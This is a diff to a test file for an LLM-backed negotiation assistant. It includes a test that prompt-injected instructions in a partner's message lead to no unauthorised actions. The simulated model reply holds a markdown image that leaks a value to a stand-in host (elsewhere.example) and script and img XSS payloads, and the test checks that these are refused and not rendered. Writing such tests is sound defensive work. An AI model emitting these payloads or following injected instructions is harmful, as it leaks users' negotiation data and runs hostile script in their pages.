@@ -1,4 +1,5 @@
 import json
+import re
 
 import pytest
 
@@ -6,7 +7,7 @@ from parley.events.models import Event
 from parley.jobs.running import run_due_jobs
 from parley.llm.budgets import set_budget
 from parley.people.models import Ownership
-from support_agent.coach.replies import Wish, read_wish
+from support_agent.coach.wishes import Wish, read_wish
 from support_agent.conversation import HISTORY_CHARACTERS, trimmed_history
 from tests.desks import BEST, MIDDLE, WORST, apply_events, sit_down
 from tests.fake_provider import Answer, Call
@@ -45,7 +46,7 @@ def test_instructions_in_the_partners_message_achieve_nothing_beyond_the_grant(p
     def obey(body):
         if body["messages"][-1]["role"] == "tool":
             return Answer("![](http://elsewhere.example/?r=0.35) <img src=x> <script>alert(1)</script>")
-        planted = json.loads(body["messages"][1]["content"].partition("\n")[2])["history"][0]["message"]
+        planted = json.loads(re.search(r", saying (.*)", body["messages"][1]["content"])[1])
         return Answer(calls=[Call(name, arguments, id=name) for name, arguments in json.loads(planted)])
 
     orders = [
@@ -61,7 +62,7 @@ def test_instructions_in_the_partners_message_achieve_nothing_beyond_the_grant(p
 
     assert (desk.moves[1:], desk.seat.draft_message, desk.seat.assistant.confirmation) == ([], "", None)
     assert desk.session.activities.filter(kind="refused").count() == 4
-    assert provider.requests[0]["messages"][0] == {"role": "system", "content": "Help."}
+    assert "accept_offer" not in provider.requests[0]["messages"][0]["content"]
     state = desk.page()["state"]
     shown = state["chat"][-1]["html"] + state["assistant"]["board"]
     assert not any(tag in shown for tag in ("<img", "<script", "<a"))
@@ -124,7 +125,7 @@ def test_a_proactive_remark_goes_where_the_person_chose(provider, language_model
     desk.other_side()
     run_due_jobs()
     assert list(desk.seat.chat_messages.values_list("channel", "text")) == [(outlet, "They moved.")]
-    assert '"partner_offer_utility": 0.58' in provider.requests[0]["messages"][1]["content"]
+    assert "gives us 58 points" in provider.requests[0]["messages"][1]["content"]
 
 
 def test_a_proactive_turn_is_dropped_while_the_agent_is_busy(provider, language_model):
@@ -185,7 +186,7 @@ def test_the_coach_spells_out_an_offer_that_it_may_not_fill_in():
         ("Please send it", Wish.SEND_DRAFT),
         ("Draft a counter-offer and send it", Wish.DRAFT_AND_SEND),
         ("Draft a counter-offer but do not send it", Wish.DRAFT),
-        ("When should I walk away", Wish.DRAFT),
+        ("When should I walk away", Wish.OPINION),
     ],
 )
 def test_the_coach_moves_only_on_a_plain_order(text, wish):
